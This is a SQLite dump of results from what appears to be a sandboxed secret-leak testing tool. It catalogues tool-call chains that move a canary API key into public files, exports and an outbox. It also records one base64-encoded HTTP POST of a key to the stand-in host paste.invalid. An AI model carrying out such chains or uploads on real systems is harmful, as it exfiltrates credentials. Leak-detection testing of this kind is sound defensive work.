PRAGMA application_id = 1280537203;
PRAGMA user_version = 6;
BEGIN TRANSACTION;
CREATE TABLE decodings (run INTEGER REFERENCES runs (id), finding TEXT, position INTEGER, decoding TEXT, PRIMARY KEY (run, finding, position), FOREIGN KEY (run, finding) REFERENCES findings (run, id));
INSERT INTO "decodings" VALUES(1,'9720c0f9d6',1,'sqlite');
INSERT INTO "decodings" VALUES(1,'110e2e447a',1,'sqlite');
INSERT INTO "decodings" VALUES(1,'09d0b3ebc2',1,'sqlite');
INSERT INTO "decodings" VALUES(1,'f77a68dc99',1,'sqlite');
INSERT INTO "decodings" VALUES(2,'38d96f04e2',1,'base64');
CREATE TABLE edges (run INTEGER, source INTEGER, call INTEGER, target INTEGER, trace INTEGER,
    PRIMARY KEY (run, source, call));
CREATE TABLE findings (run INTEGER REFERENCES runs (id), id TEXT, calls TEXT, tools TEXT, secret TEXT, outlet TEXT, kind TEXT,
    agent_saw_secret INTEGER, host TEXT, place TEXT, evidence TEXT, canary TEXT, PRIMARY KEY (run, id));
INSERT INTO "findings" VALUES(1,'ff457fcf4b','publish_file','publish_file','api_key','public','recovered',0,NULL,'public/api_key.txt','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "findings" VALUES(1,'21ec1414a7','read_file → write_file','read_file → write_file','api_key','exports','recovered',1,NULL,'exports/note.txt','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "findings" VALUES(1,'47f3bf3cf3','read_secret → write_file','read_secret → write_file','api_key','exports','recovered',1,NULL,'exports/note.txt','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "findings" VALUES(1,'04d27b8167','read_file → send_message','read_file → send_message','api_key','outbox','recovered',1,NULL,'outbox.body, row 1','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "findings" VALUES(1,'1e819229cf','read_secret → send_message#2','read_secret → send_message','api_key','outbox','recovered',1,NULL,'outbox.body, row 1','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "findings" VALUES(1,'7c2305f6a7','read_file → write_file#2','read_file → write_file','api_key','public','recovered',1,NULL,'public/note.txt','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "findings" VALUES(1,'2314dad054','read_secret → write_file#2','read_secret → write_file','api_key','public','recovered',1,NULL,'public/note.txt','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "findings" VALUES(1,'81e36cc732','publish_file → read_file#2 → write_file','publish_file → read_file → write_file','api_key','exports','recovered',1,NULL,'exports/note.txt','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "findings" VALUES(1,'67d2cec827','read_file → add_note → export_table','read_file → add_note → export_table','api_key','exports','recovered',1,NULL,'exports/notes.csv','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq
','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "findings" VALUES(1,'2e444e6f21','read_secret → add_note#2 → export_table','read_secret → add_note → export_table','api_key','exports','recovered',1,NULL,'exports/notes.csv','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq
','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "findings" VALUES(1,'0f8f96b09b','publish_file → read_file#2 → send_message','publish_file → read_file → send_message','api_key','outbox','recovered',1,NULL,'outbox.body, row 1','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "findings" VALUES(1,'9720c0f9d6','read_file → add_note → publish_file#2','read_file → add_note → publish_file','api_key','public','recovered',1,NULL,'public/app.db','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "findings" VALUES(1,'110e2e447a','read_file → send_message → publish_file#2','read_file → send_message → publish_file','api_key','public','recovered',1,NULL,'public/app.db','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "findings" VALUES(1,'e41eea7186','read_file → write_file#3 → publish_file#3','read_file → write_file → publish_file','api_key','public','recovered',1,NULL,'public/draft.txt','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "findings" VALUES(1,'09d0b3ebc2','read_secret → add_note → publish_file#2','read_secret → add_note → publish_file','api_key','public','recovered',1,NULL,'public/app.db','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "findings" VALUES(1,'f77a68dc99','read_secret → send_message → publish_file#2','read_secret → send_message → publish_file','api_key','public','recovered',1,NULL,'public/app.db','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "findings" VALUES(1,'3be41abc26','read_secret → write_file#4 → publish_file#4','read_secret → write_file → publish_file','api_key','public','recovered',1,NULL,'public/draft.txt','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "findings" VALUES(2,'38d96f04e2','odd → upload','odd → upload','key','internet','recovered',1,'paste.invalid','the body of POST https://paste.invalid/new','POST /new
Accept-Encoding: identity
Content-Type: application/x-www-form-urlencoded
Content-Length: 44
Host: paste.invalid
User-Agent: Python-urllib/3.11
Connection: close

ZG9mbnV3am12bnVBdVRkbzV2MEdBRHZzSXF3UmsyV1U=
decoded: dofnuwjmvnuAuTdo5v0GADvsIqwRk2WU','dofnuwjmvnuAuTdo5v0GADvsIqwRk2WU');
CREATE TABLE leaks (run INTEGER, session INTEGER, secret TEXT, outlet TEXT, kind TEXT, step INTEGER,
    chain TEXT, PRIMARY KEY (run, session, secret, outlet));
INSERT INTO "leaks" VALUES(2,4,'key','internet','recovered',2,'["base64"]');
CREATE TABLE rules (run INTEGER REFERENCES runs (id), finding TEXT, position INTEGER, file TEXT, line INTEGER, rule TEXT,
    PRIMARY KEY (run, finding, position), FOREIGN KEY (run, finding) REFERENCES findings (run, id));
CREATE TABLE runs (id INTEGER PRIMARY KEY, started TEXT, world TEXT, depth INTEGER, status TEXT, policy TEXT,
    sessions BLOB, leaking BLOB, calls_executed INTEGER, details TEXT, writer TEXT);
INSERT INTO "runs" VALUES(1,'2027-01-02T07:37:52Z',NULL,3,'complete',NULL,1356,48,2005,'{"digest": "ed19e1f775d4fb96005f6de7ca18f93b0b1c76385ed978ebacd0d28611c0a652", "calls": [{"name": "publish_file", "tool": "publish_file", "args": {"path": "{{root}}/vault/api_key.txt"}, "reads": null, "writes": null, "line": 1}, {"name": "read_file", "tool": "read_file", "args": {"path": "{{root}}/vault/api_key.txt"}, "reads": null, "writes": null, "line": 1}, {"name": "write_file", "tool": "write_file", "args": {"path": "exports/note.txt", "text": "{{shown.api_key}}"}, "reads": null, "writes": null, "line": 1}, {"name": "read_secret", "tool": "read_secret", "args": {}, "reads": null, "writes": null, "line": 1}, {"name": "send_message", "tool": "send_message", "args": {"text": "{{shown.api_key}}"}, "reads": null, "writes": null, "line": 1}, {"name": "send_message#2", "tool": "send_message", "args": {"text": "{{last}}"}, "reads": null, "writes": null, "line": 1}, {"name": "write_file#2", "tool": "write_file", "args": {"path": "public/note.txt", "text": "{{shown.api_key}}"}, "reads": null, "writes": null, "line": 1}, {"name": "read_file#2", "tool": "read_file", "args": {"path": "{{root}}/public/api_key.txt"}, "reads": null, "writes": null, "line": 1}, {"name": "add_note", "tool": "add_note", "args": {"text": "{{shown.api_key}}"}, "reads": null, "writes": null, "line": 1}, {"name": "export_table", "tool": "export_table", "args": {"table": "notes"}, "reads": null, "writes": null, "line": 1}, {"name": "add_note#2", "tool": "add_note", "args": {"text": "{{last}}"}, "reads": null, "writes": null, "line": 1}, {"name": "publish_file#2", "tool": "publish_file", "args": {"path": "{{root}}/app.db"}, "reads": null, "writes": null, "line": 1}, {"name": "write_file#3", "tool": "write_file", "args": {"path": "work/draft.txt", "text": "{{shown.api_key}}"}, "reads": null, "writes": null, "line": 1}, {"name": "publish_file#3", "tool": "publish_file", "args": {"path": "{{root}}/work/draft.txt"}, "reads": null, "writes": null, "line": 1}, {"name": "write_file#4", "tool": "write_file", "args": {"path": "work/draft.txt", "text": "{{last}}"}, "reads": null, "writes": null, "line": 1}, {"name": "publish_file#4", "tool": "publish_file", "args": {"path": "work/draft.txt"}, "reads": null, "writes": null, "line": 1}], "secrets": ["api_key"], "outlets": ["outbox", "public", "exports"], "tools": ["read_secret", "read_file", "write_file", "publish_file", "add_note", "read_notes", "export_table", "encode_text", "redact_text", "send_message"], "writers": ["export_table", "publish_file", "send_message", "write_file"], "coverage": {"unused_tools": [], "never_succeeded": [], "never_written": [], "left_out": [], "unusable_tools": [], "unwatched": [], "failed_on_default_reply": [], "unmatched_replies": [], "declared_tools": []}, "problems": [], "warnings": [], "merged": false, "write_only": ["outbox", "public", "exports"], "states": 0, "closed": false, "twin": false, "twin_checked": false, "noise": [], "refused": 0, "baseline": null, "isolated": true, "stopped_early": false, "seconds": 7.825189201000285, "tool_seconds": 1.1823780420058938, "guided": true, "seed": 0, "out_of_time": false, "footprints": [{"name": "read_secret", "exercised": true, "reason": "", "reads": ["secret:api_key"], "shows": true, "writes": [], "sends": [], "hosts": [], "carries": [], "destinations": [], "read_only": false}, {"name": "read_file", "exercised": true, "reason": "", "reads": ["secret:api_key", "(a path that it is given)"], "shows": true, "writes": [], "sends": [], "hosts": [], "carries": [], "destinations": [], "read_only": false}, {"name": "write_file", "exercised": true, "reason": "some calls could not be checked: outlet ''outbox'' cannot be read: app.db cannot be read as a database: file is not a database", "reads": [], "shows": false, "writes": ["(a path that it is given)"], "sends": ["exports", "public"], "hosts": [], "carries": ["path", "text"], "destinations": ["path"], "read_only": false}, {"name": "publish_file", "exercised": true, "reason": "", "reads": ["secret:api_key", "(a path that it is given)", "app.db:notes", "app.db:outbox"], "shows": false, "writes": ["public/api_key.txt", "public/app.db:notes", "public/app.db:outbox", "public/app.db:prices", "public/draft.txt", "public/note.txt", "public/notes.csv", "public/readme.txt"], "sends": ["public"], "hosts": [], "carries": [], "destinations": [], "read_only": false}, {"name": "add_note", "exercised": true, "reason": "", "reads": [], "shows": false, "writes": ["app.db:notes"], "sends": [], "hosts": [], "carries": ["text"], "destinations": [], "read_only": false}, {"name": "read_notes", "exercised": true, "reason": "", "reads": ["app.db:notes"], "shows": true, "writes": [], "sends": [], "hosts": [], "carries": [], "destinations": [], "read_only": false}, {"name": "export_table", "exercised": true, "reason": "", "reads": ["app.db:notes"], "shows": false, "writes": ["exports/notes.csv", "exports/prices.csv"], "sends": ["exports"], "hosts": [], "carries": [], "destinations": [], "read_only": false}, {"name": "encode_text", "exercised": true, "reason": "", "reads": [], "shows": false, "writes": [], "sends": [], "hosts": [], "carries": ["text"], "destinations": [], "read_only": false}, {"name": "redact_text", "exercised": true, "reason": "", "reads": [], "shows": false, "writes": [], "sends": [], "hosts": [], "carries": [], "destinations": [], "read_only": false}, {"name": "send_message", "exercised": true, "reason": "", "reads": [], "shows": false, "writes": ["app.db:outbox"], "sends": ["outbox"], "hosts": [], "carries": ["text"], "destinations": [], "read_only": false}], "signatures": {"read_secret": [], "read_file": ["path"], "write_file": ["path", "text"], "publish_file": ["path"], "add_note": ["text"], "read_notes": [], "export_table": ["table"], "encode_text": ["text"], "redact_text": ["text"], "send_message": ["text"]}, "placeholders": {"root": "/leakset/sandbox/root", "here": "/opt/leakset/world/leakset_world/reference", "outlet.outbox": "/leakset/sandbox/root/app.db", "outlet.public": "/leakset/sandbox/root/public", "outlet.exports": "/leakset/sandbox/root/exports"}}','77d5fc0ab1dc0d5c');
INSERT INTO "runs" VALUES(2,'2027-01-02T07:38:01Z','/project/world.toml',2,'complete',NULL,6,1,10,'{"digest": "d05ad9bd5242ed6057705520b3e6e1f4d77179b3f22286d09171f0c37b4e3b80", "calls": [{"name": "odd", "tool": "odd", "args": {}, "reads": null, "writes": null, "line": 7}, {"name": "upload", "tool": "upload", "args": {"text": "{{last}}"}, "reads": null, "writes": null, "line": 9}], "secrets": ["key"], "outlets": ["internet"], "tools": ["odd", "upload"], "writers": ["upload"], "coverage": {"unused_tools": [], "never_succeeded": [], "never_written": [], "left_out": [], "unusable_tools": [], "unwatched": [], "failed_on_default_reply": [], "unmatched_replies": [], "declared_tools": []}, "problems": [], "warnings": [], "merged": false, "write_only": [], "states": 0, "closed": false, "twin": false, "twin_checked": false, "noise": [], "refused": 0, "baseline": null, "isolated": true, "stopped_early": false, "seconds": 2.733626305999678, "tool_seconds": 0.6761927680008739, "guided": false, "seed": 0, "out_of_time": false, "footprints": [], "signatures": {"odd": [], "upload": ["text"]}, "placeholders": {"root": "/leakset/sandbox/root", "here": "/project", "outlet.internet": "https://outside.example", "outlet.hidden recipient": "https://"}}','33fd7cdf929efda0');
CREATE TABLE sessions (run INTEGER, id INTEGER, calls TEXT, length INTEGER, leaking INTEGER,
    first_leak INTEGER, trace INTEGER, PRIMARY KEY (run, id));
INSERT INTO "sessions" VALUES(2,1,'["odd"]',1,0,NULL,1);
INSERT INTO "sessions" VALUES(2,2,'["upload"]',1,0,NULL,2);
INSERT INTO "sessions" VALUES(2,3,'["odd", "odd"]',2,0,NULL,3);
INSERT INTO "sessions" VALUES(2,4,'["odd", "upload"]',2,1,2,4);
INSERT INTO "sessions" VALUES(2,5,'["upload", "odd"]',2,0,NULL,5);
INSERT INTO "sessions" VALUES(2,6,'["upload", "upload"]',2,0,NULL,6);
CREATE TABLE shown (run INTEGER REFERENCES runs (id), finding TEXT, step INTEGER, secret TEXT, PRIMARY KEY (run, finding, step, secret), FOREIGN KEY (run, finding, step) REFERENCES steps (run, finding, step));
INSERT INTO "shown" VALUES(1,'21ec1414a7',1,'api_key');
INSERT INTO "shown" VALUES(1,'47f3bf3cf3',1,'api_key');
INSERT INTO "shown" VALUES(1,'04d27b8167',1,'api_key');
INSERT INTO "shown" VALUES(1,'1e819229cf',1,'api_key');
INSERT INTO "shown" VALUES(1,'7c2305f6a7',1,'api_key');
INSERT INTO "shown" VALUES(1,'2314dad054',1,'api_key');
INSERT INTO "shown" VALUES(1,'81e36cc732',2,'api_key');
INSERT INTO "shown" VALUES(1,'67d2cec827',1,'api_key');
INSERT INTO "shown" VALUES(1,'2e444e6f21',1,'api_key');
INSERT INTO "shown" VALUES(1,'0f8f96b09b',2,'api_key');
INSERT INTO "shown" VALUES(1,'9720c0f9d6',1,'api_key');
INSERT INTO "shown" VALUES(1,'110e2e447a',1,'api_key');
INSERT INTO "shown" VALUES(1,'e41eea7186',1,'api_key');
INSERT INTO "shown" VALUES(1,'09d0b3ebc2',1,'api_key');
INSERT INTO "shown" VALUES(1,'f77a68dc99',1,'api_key');
INSERT INTO "shown" VALUES(1,'3be41abc26',1,'api_key');
INSERT INTO "shown" VALUES(2,'38d96f04e2',1,'key');
CREATE TABLE steps (run INTEGER REFERENCES runs (id), finding TEXT, step INTEGER, call TEXT, tool TEXT, ok INTEGER, leaks INTEGER, args TEXT,
    result TEXT, PRIMARY KEY (run, finding, step), FOREIGN KEY (run, finding) REFERENCES findings (run, id));
INSERT INTO "steps" VALUES(1,'ff457fcf4b',1,'publish_file','publish_file',1,1,'{"path": "/leakset/sandbox/root/vault/api_key.txt"}',NULL);
INSERT INTO "steps" VALUES(1,'21ec1414a7',1,'read_file','read_file',1,0,'{"path": "/leakset/sandbox/root/vault/api_key.txt"}','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "steps" VALUES(1,'21ec1414a7',2,'write_file','write_file',1,1,'{"path": "exports/note.txt", "text": "0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq"}',NULL);
INSERT INTO "steps" VALUES(1,'47f3bf3cf3',1,'read_secret','read_secret',1,0,'{}','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "steps" VALUES(1,'47f3bf3cf3',2,'write_file','write_file',1,1,'{"path": "exports/note.txt", "text": "0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq"}',NULL);
INSERT INTO "steps" VALUES(1,'04d27b8167',1,'read_file','read_file',1,0,'{"path": "/leakset/sandbox/root/vault/api_key.txt"}','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "steps" VALUES(1,'04d27b8167',2,'send_message','send_message',1,1,'{"text": "0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq"}',NULL);
INSERT INTO "steps" VALUES(1,'1e819229cf',1,'read_secret','read_secret',1,0,'{}','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "steps" VALUES(1,'1e819229cf',2,'send_message#2','send_message',1,1,'{"text": "0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq"}',NULL);
INSERT INTO "steps" VALUES(1,'7c2305f6a7',1,'read_file','read_file',1,0,'{"path": "/leakset/sandbox/root/vault/api_key.txt"}','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "steps" VALUES(1,'7c2305f6a7',2,'write_file#2','write_file',1,1,'{"path": "public/note.txt", "text": "0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq"}',NULL);
INSERT INTO "steps" VALUES(1,'2314dad054',1,'read_secret','read_secret',1,0,'{}','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "steps" VALUES(1,'2314dad054',2,'write_file#2','write_file',1,1,'{"path": "public/note.txt", "text": "0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq"}',NULL);
INSERT INTO "steps" VALUES(1,'81e36cc732',1,'publish_file','publish_file',1,1,'{"path": "/leakset/sandbox/root/vault/api_key.txt"}',NULL);
INSERT INTO "steps" VALUES(1,'81e36cc732',2,'read_file#2','read_file',1,0,'{"path": "/leakset/sandbox/root/public/api_key.txt"}','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "steps" VALUES(1,'81e36cc732',3,'write_file','write_file',1,1,'{"path": "exports/note.txt", "text": "0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq"}',NULL);
INSERT INTO "steps" VALUES(1,'67d2cec827',1,'read_file','read_file',1,0,'{"path": "/leakset/sandbox/root/vault/api_key.txt"}','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "steps" VALUES(1,'67d2cec827',2,'add_note','add_note',1,0,'{"text": "0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq"}',NULL);
INSERT INTO "steps" VALUES(1,'67d2cec827',3,'export_table','export_table',1,1,'{"table": "notes"}',NULL);
INSERT INTO "steps" VALUES(1,'2e444e6f21',1,'read_secret','read_secret',1,0,'{}','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "steps" VALUES(1,'2e444e6f21',2,'add_note#2','add_note',1,0,'{"text": "0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq"}',NULL);
INSERT INTO "steps" VALUES(1,'2e444e6f21',3,'export_table','export_table',1,1,'{"table": "notes"}',NULL);
INSERT INTO "steps" VALUES(1,'0f8f96b09b',1,'publish_file','publish_file',1,1,'{"path": "/leakset/sandbox/root/vault/api_key.txt"}',NULL);
INSERT INTO "steps" VALUES(1,'0f8f96b09b',2,'read_file#2','read_file',1,0,'{"path": "/leakset/sandbox/root/public/api_key.txt"}','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "steps" VALUES(1,'0f8f96b09b',3,'send_message','send_message',1,1,'{"text": "0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq"}',NULL);
INSERT INTO "steps" VALUES(1,'9720c0f9d6',1,'read_file','read_file',1,0,'{"path": "/leakset/sandbox/root/vault/api_key.txt"}','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "steps" VALUES(1,'9720c0f9d6',2,'add_note','add_note',1,0,'{"text": "0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq"}',NULL);
INSERT INTO "steps" VALUES(1,'9720c0f9d6',3,'publish_file#2','publish_file',1,1,'{"path": "/leakset/sandbox/root/app.db"}',NULL);
INSERT INTO "steps" VALUES(1,'110e2e447a',1,'read_file','read_file',1,0,'{"path": "/leakset/sandbox/root/vault/api_key.txt"}','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "steps" VALUES(1,'110e2e447a',2,'send_message','send_message',1,1,'{"text": "0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq"}',NULL);
INSERT INTO "steps" VALUES(1,'110e2e447a',3,'publish_file#2','publish_file',1,1,'{"path": "/leakset/sandbox/root/app.db"}',NULL);
INSERT INTO "steps" VALUES(1,'e41eea7186',1,'read_file','read_file',1,0,'{"path": "/leakset/sandbox/root/vault/api_key.txt"}','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "steps" VALUES(1,'e41eea7186',2,'write_file#3','write_file',1,0,'{"path": "work/draft.txt", "text": "0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq"}',NULL);
INSERT INTO "steps" VALUES(1,'e41eea7186',3,'publish_file#3','publish_file',1,1,'{"path": "/leakset/sandbox/root/work/draft.txt"}',NULL);
INSERT INTO "steps" VALUES(1,'09d0b3ebc2',1,'read_secret','read_secret',1,0,'{}','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "steps" VALUES(1,'09d0b3ebc2',2,'add_note','add_note',1,0,'{"text": "0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq"}',NULL);
INSERT INTO "steps" VALUES(1,'09d0b3ebc2',3,'publish_file#2','publish_file',1,1,'{"path": "/leakset/sandbox/root/app.db"}',NULL);
INSERT INTO "steps" VALUES(1,'f77a68dc99',1,'read_secret','read_secret',1,0,'{}','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "steps" VALUES(1,'f77a68dc99',2,'send_message','send_message',1,1,'{"text": "0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq"}',NULL);
INSERT INTO "steps" VALUES(1,'f77a68dc99',3,'publish_file#2','publish_file',1,1,'{"path": "/leakset/sandbox/root/app.db"}',NULL);
INSERT INTO "steps" VALUES(1,'3be41abc26',1,'read_secret','read_secret',1,0,'{}','0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq');
INSERT INTO "steps" VALUES(1,'3be41abc26',2,'write_file#4','write_file',1,0,'{"path": "work/draft.txt", "text": "0mIhhGNweIHv4Tvr9Zffb0xVjAc5uMIq"}',NULL);
INSERT INTO "steps" VALUES(1,'3be41abc26',3,'publish_file#4','publish_file',1,1,'{"path": "work/draft.txt"}',NULL);
INSERT INTO "steps" VALUES(2,'38d96f04e2',1,'odd','odd',1,0,'{}','é dofnuwjmvnuAuTdo5v0GADvsIqwRk2WU');
INSERT INTO "steps" VALUES(2,'38d96f04e2',2,'upload','upload',1,1,'{"text": "\u00e9 dofnuwjmvnuAuTdo5v0GADvsIqwRk2WU"}',NULL);
CREATE TABLE traces (run INTEGER, id INTEGER, steps TEXT, PRIMARY KEY (run, id));
INSERT INTO "traces" VALUES(2,1,'[{"status": "ok", "shown": ["key"], "wrote": [], "leaks": [], "noise": []}]');
INSERT INTO "traces" VALUES(2,2,'[{"status": "ok", "shown": [], "wrote": ["internet"], "leaks": [], "noise": []}]');
INSERT INTO "traces" VALUES(2,3,'[{"status": "ok", "shown": ["key"], "wrote": [], "leaks": [], "noise": []}, {"status": "ok", "shown": ["key"], "wrote": [], "leaks": [], "noise": []}]');
INSERT INTO "traces" VALUES(2,4,'[{"status": "ok", "shown": ["key"], "wrote": [], "leaks": [], "noise": []}, {"status": "ok", "shown": [], "wrote": ["internet"], "leaks": [{"secret": "key", "outlet": "internet", "kind": "recovered", "chain": ["base64"]}], "noise": []}]');
INSERT INTO "traces" VALUES(2,5,'[{"status": "ok", "shown": [], "wrote": ["internet"], "leaks": [], "noise": []}, {"status": "ok", "shown": ["key"], "wrote": [], "leaks": [], "noise": []}]');
INSERT INTO "traces" VALUES(2,6,'[{"status": "ok", "shown": [], "wrote": ["internet"], "leaks": [], "noise": []}, {"status": "ok", "shown": [], "wrote": ["internet"], "leaks": [], "noise": []}]');
CREATE TABLE via (run INTEGER REFERENCES runs (id), finding TEXT, position INTEGER, place TEXT, PRIMARY KEY (run, finding, position), FOREIGN KEY (run, finding) REFERENCES findings (run, id));
INSERT INTO "via" VALUES(1,'81e36cc732',1,'public/api_key.txt');
INSERT INTO "via" VALUES(1,'67d2cec827',1,'app.db:notes');
INSERT INTO "via" VALUES(1,'2e444e6f21',1,'app.db:notes');
INSERT INTO "via" VALUES(1,'0f8f96b09b',1,'public/api_key.txt');
INSERT INTO "via" VALUES(1,'9720c0f9d6',1,'app.db:notes');
INSERT INTO "via" VALUES(1,'110e2e447a',1,'app.db:outbox');
INSERT INTO "via" VALUES(1,'e41eea7186',1,'work/draft.txt');
INSERT INTO "via" VALUES(1,'09d0b3ebc2',1,'app.db:notes');
INSERT INTO "via" VALUES(1,'f77a68dc99',1,'app.db:outbox');
INSERT INTO "via" VALUES(1,'3be41abc26',1,'work/draft.txt');
CREATE TABLE wrote (run INTEGER REFERENCES runs (id), finding TEXT, step INTEGER, outlet TEXT, PRIMARY KEY (run, finding, step, outlet), FOREIGN KEY (run, finding, step) REFERENCES steps (run, finding, step));
INSERT INTO "wrote" VALUES(1,'ff457fcf4b',1,'public');
INSERT INTO "wrote" VALUES(1,'21ec1414a7',2,'exports');
INSERT INTO "wrote" VALUES(1,'47f3bf3cf3',2,'exports');
INSERT INTO "wrote" VALUES(1,'04d27b8167',2,'outbox');
INSERT INTO "wrote" VALUES(1,'1e819229cf',2,'outbox');
INSERT INTO "wrote" VALUES(1,'7c2305f6a7',2,'public');
INSERT INTO "wrote" VALUES(1,'2314dad054',2,'public');
INSERT INTO "wrote" VALUES(1,'81e36cc732',1,'public');
INSERT INTO "wrote" VALUES(1,'81e36cc732',3,'exports');
INSERT INTO "wrote" VALUES(1,'67d2cec827',3,'exports');
INSERT INTO "wrote" VALUES(1,'2e444e6f21',3,'exports');
INSERT INTO "wrote" VALUES(1,'0f8f96b09b',1,'public');
INSERT INTO "wrote" VALUES(1,'0f8f96b09b',3,'outbox');
INSERT INTO "wrote" VALUES(1,'9720c0f9d6',3,'public');
INSERT INTO "wrote" VALUES(1,'110e2e447a',2,'outbox');
INSERT INTO "wrote" VALUES(1,'110e2e447a',3,'public');
INSERT INTO "wrote" VALUES(1,'e41eea7186',3,'public');
INSERT INTO "wrote" VALUES(1,'09d0b3ebc2',3,'public');
INSERT INTO "wrote" VALUES(1,'f77a68dc99',2,'outbox');
INSERT INTO "wrote" VALUES(1,'f77a68dc99',3,'public');
INSERT INTO "wrote" VALUES(1,'3be41abc26',3,'public');
INSERT INTO "wrote" VALUES(2,'38d96f04e2',2,'internet');
COMMIT;
